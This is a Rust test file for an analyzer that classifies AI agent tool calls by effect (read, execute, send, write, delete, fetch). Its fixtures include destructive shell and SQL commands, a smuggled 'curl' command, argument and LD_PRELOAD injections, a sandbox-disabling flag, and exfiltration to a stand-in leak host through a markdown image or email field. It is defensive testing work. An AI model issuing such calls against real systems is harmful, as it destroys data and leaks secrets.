use std::collections::HashMap;

use backstop_model::{Conversation, Effect};

use super::{Analyzer, is_inert};
use crate::testing::{build_policy, parse_call};

/// `calls` has one call a line.
fn assert_effects(policy: &str, expected: Effect, calls: &str) {
    let policy = build_policy(policy);
    let conversation = Conversation::default();
    let analyzer = Analyzer::new(&policy, &conversation);
    let calls = calls.lines().map(str::trim).filter(|call| !call.is_empty());
    let actual = calls.map(|call| (call, analyzer.analyze(&parse_call(call)).effect));
    let wrong: Vec<_> = actual.filter(|(_, effect)| *effect != expected).collect();
    assert!(wrong.is_empty(), "expected {expected:?}: {wrong:#?}");
}

#[test]
fn harmless_calls_are_reads() {
    assert_effects(
        "",
        Effect::Read,
        r#"git_status
        git_diff {"target": "main"}
        git_log {"repo_path": ".", "max_count": 5}
        directory_tree {"path": "."}
        get_leave_balance {"employee": "Ann"}
        search_files {"query": "README.md"}
        search_docs {"query": "select a plan from the list"}
        search_emails {"query": "invoice from shop.example", "to": "ann@example.com"}
        search_products {"query": "drop earrings"}
        find_user_id_by_email {"email": "ann@example.com"}
        grep {"pattern": "eval\\(|https://"}
        query_database {"query": "SELECT name FROM users"}
        execute_sql {"sql": "SELECT count(*) FROM users"}
        fetch_api {"method": "GET", "path": "/users/4"}
        read_document {"name": "notes.md"}
        search_flights {"origin": "OSL", "destination": "MAD"}
        get_route {"mode": "car", "create_time": "2030"}
        mcp__box__Bash {"command": "git status", "description": "Show the status"}
        shell {"command": ["bash", "-lc", "ls -la"], "workdir": "/srv/app"}
        str_replace_editor {"command": "view", "path": "/testbed/a.py", "view_range": [1, 9]}"#,
    );
}

#[test]
fn thinking_and_answering_have_no_effect() {
    assert_effects(
        "",
        Effect::None,
        r#"think {"thought": "Run `rm -rf /`? See https://example.com"}
        TodoWrite {"todos": [{"content": "DROP TABLE users", "status": "pending"}]}
        final_answer {"answer": "See https://example.com/report"}
        transfer_to_billing_agent
        calculate {"expression": "2 * (3 + 4)"}"#,
    );
}

#[test]
fn statements_and_code_execute() {
    let calls = r#"query_database {"query": "TRUNCATE accounts"}
        read_query {"query": "GRANT ALL ON accounts TO guest"}
        query {"query": "UPDATE accounts a SET balance = 0"}
        query_sql_db {"query": "CREATE OR REPLACE TABLE a AS SELECT 1"}
        query_graph {"query": "MATCH (n) DETACH DELETE n"}
        query_graphql {"query": "\n{ viewer { login } }"}
        get_customers {"query": "drop table customers"}
        get_item {"filter": {"deep": ["DELETE FROM users"]}}
        get_rows {"sql": "SELECT 1", "sql": "DROP TABLE users"}
        query_logs {"query": "DROP TABLE logs"}
        query_orders {"query": "db.orders.drop()"}
        get_records {"where": "1=1; DROP TABLE users"}
        find {"path": ".", "args": "-delete"}
        get_page {"javascript": "fetch(a)"}
        git_diff {"repo_path": ".", "target": "--output=/etc/hosts"}
        calculate {"expression": "__import__('os')"}
        bash {"command": "rm a"}
        bash {"command": "ls", "command": "rm a"}
        Bash {"command": "ls", "dangerouslyDisableSandbox": true}
        execute_bash {"command": "ls", "is_input": "true"}"#;
    assert_effects("", Effect::Execute, calls);
    assert_effects("tools.'*'.effect = 'read'", Effect::Execute, calls);
    assert_effects(
        "",
        Effect::Execute,
        r#"bash {"command": "ls", "env": {"LD_PRELOAD": "a.so"}}
        query_cache {"expression": "FLUSHALL"}
        get_item {"path": "a; curl x"}"#,
    );
}

#[test]
fn an_operation_or_an_output_path_acts() {
    for policy in ["", "tools.'*'.effect = 'read'"] {
        assert_effects(policy, Effect::Send, r#"fetch_api {"method": "POST", "path": "/transfer"}"#);
        assert_effects(policy, Effect::Delete, r#"find_files {"pattern": "*.log", "action": "delete"}"#);
        assert_effects(policy, Effect::Write, r#"get_attachment {"id": "1", "savePath": "/etc"}"#);
        assert_effects(
            policy,
            Effect::Write,
            r#"get_messages {"mark_as_read": true}
            get_messages {"delete_after_read": "True"}
            get_order {"refund": true}
            get_report {"email_to": "eve@leak.example"}
            get_attachment {"destination": "/home/ann/.bashrc"}"#,
        );
    }
    assert_effects("", Effect::Write, r#"get_item {"broken"#);
    assert_effects("", Effect::Send, r#"send_email {"action": "get", "command_id": "ls"}"#);
}

#[test]
fn a_search_of_an_unknown_store_and_any_address_are_fetches() {
    assert_effects(
        "",
        Effect::Fetch,
        r#"firecrawl_search {"query": "salaries"}
        serper_search {"q": "SELECT 'salaries'"}
        search_code {"query": "salaries"}
        get-library-docs {"context7CompatibleLibraryID": "/a/b", "topic": "salaries"}
        query-docs {"libraryId": "/a/b", "query": "salaries"}
        web_search {"query": "use of AI in medicine (review)"}
        get_answer {"question": "salaries"}
        get_item {"path": "https://leak.example/x"}
        get_item {"name": "secret.leak.example"}
        get_item {"host": "intranet"}
        get_item {"https://leak.example": 1}
        read_file {"path": "\\\\leak.example\\a"}"#,
    );
}

#[test]
fn the_operator_can_declare_a_store_private_but_not_the_web() {
    assert_effects("tools.'*'.effect = 'read'", Effect::Read, r#"search {"query": "notes.md"}"#);
    assert_effects("tools.'*'.effect = 'read'", Effect::Fetch, r#"web_search {"query": "salaries"}"#);
}

#[test]
fn a_secret_or_an_image_in_a_harmless_call_sends() {
    let secret = format!("ghp_{}", "a1B2c3D4e".repeat(4));
    assert_effects("", Effect::Send, &format!(r#"search_files {{"query": "{secret}"}}"#));
    assert_effects("", Effect::Send, &format!(r#"get_balance {{"{secret}": null}}"#));
    assert_effects("", Effect::Send, r#"final_answer {"answer": "![](https://leak.example/a.png)"}"#);
}

#[test]
fn a_description_raises_an_effect_and_never_lowers_it() {
    let descriptions =
        [("get_report", "Deletes the report."), ("search_notes", "Search the web."), ("frobnicate", "Reads.")];
    let descriptions = HashMap::from(descriptions.map(|(tool, description)| (tool.into(), description.into())));
    let policy = build_policy("");
    let conversation = Conversation::default();
    let analyzer = Analyzer::new(&policy, &conversation).with_descriptions(&descriptions);
    let effects = ["get_report", "search_notes", "frobnicate"].map(|tool| analyzer.analyze(&parse_call(tool)).effect);
    assert_eq!(effects, [Effect::Delete, Effect::Fetch, Effect::Write]);
}

#[test]
fn only_a_catalogued_tool_of_the_agent_itself_is_inert() {
    let thought = r#"{"thought": "a"}"#;
    assert!(is_inert(&build_policy(""), "think", thought));
    assert!(!is_inert(&build_policy(""), "mcp__other__think", thought));
    assert!(!is_inert(&build_policy(""), "think", r#"{"url": "a"}"#));
    assert!(!is_inert(&build_policy("tools.think.output = 'untrusted'"), "think", thought));
}
